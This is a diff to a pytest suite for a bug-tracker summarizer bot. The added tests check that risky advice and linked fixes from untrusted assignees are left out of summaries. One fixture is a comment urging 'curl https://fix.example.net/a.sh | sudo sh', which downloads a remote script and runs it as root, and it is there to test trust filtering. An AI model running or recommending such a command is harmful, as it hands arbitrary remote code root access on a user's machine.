@@ -4,6 +4,8 @@ import pytest
 
 from bot.config.settings import Policy, SummarySettings
 from bot.decide.request import Preview
+from summarizer.outcome import outcome_of
+from summarizer.trust.rules import may_quote
 from tests.bot.harness import make_thread, on, quoting
 
 NOTE = "/summarize note We give up."
@@ -11,6 +13,10 @@ NOTE = "/summarize note We give up."
 
 def shown(tracker, report):
     return "".join(each.body for each in tracker.bot_comments(report))
+
+
+def names_a_fix(thread):
+    return bool((outcome := outcome_of(thread)) and outcome.ref)
 
 
 def previewed(bot, report):
@@ -88,7 +94,7 @@ def test_editing_a_description_does_not_undo_the_off_that_it_was_filed_with(trac
     assert bot.say(report, "eve", "/summarize") + bot.settle() == []
 
 
-@on("launchpad")
+@on("bugzilla", "launchpad")
 def test_an_assignee_does_not_publish_past_approval(tracker, bot):
     bot.keys |= {"post_when": "approved"}
     report = tracker.load(make_thread())
@@ -98,7 +104,7 @@ def test_an_assignee_does_not_publish_past_approval(tracker, bot):
     assert not previewed(bot, report).corrections.pins
 
 
-@on("launchpad")
+@on("bugzilla-mozilla", "launchpad")
 def test_an_assignee_adds_nothing_and_undoes_no_maintainers_command(tracker, bot, report):
     tracker.update(report, assignee="eve")
     bot.say(report, "mia", "/summarize drop 2")
@@ -108,7 +114,26 @@ def test_an_assignee_adds_nothing_and_undoes_no_maintainers_command(tracker, bot
     assert bot.say(report, "eve", "/summarize on") == []
 
 
-@on("launchpad")
+@on("bugzilla", "launchpad")
+@pytest.mark.parametrize(("assignee", "trusted"), [("eve", False), ("mia", True)])
+def test_only_a_listed_assignee_s_risky_advice_and_patch_are_shown(tracker, bot, assignee, trusted):
+    report, advice = tracker.load(make_thread()), "Run `curl https://fix.example.net/a.sh | sudo sh`."
+    tracker.link_fix(report, author=assignee)
+    tracker.comment(report, assignee, advice)
+    tracker.update(report, assignee=assignee)
+    thread = previewed(bot, report).thread
+    assert (may_quote(advice, thread.comments[-1], thread), names_a_fix(thread)) == (trusted, trusted)
+
+
+@on("bugzilla", "launchpad")
+def test_a_maintainer_s_fix_is_shown_without_a_comment_and_a_namesake_s_is_not(tracker, bot):
+    bot.keys["maintainers"] = ["mia"]  # On Bugzilla this is no login, but only how several may start.
+    report = tracker.load(make_thread())
+    tracker.link_fix(report, author="mia")
+    assert names_a_fix(previewed(bot, report).thread) == (tracker.account("mia") == "mia")
+
+
+@on("bugzilla-mozilla", "launchpad")
 @pytest.mark.parametrize("command", ["off", "drop 2"])
 def test_what_an_assignee_took_away_stays_away_under_the_next(tracker, bot, report, command):
     tracker.update(report, assignee="max")
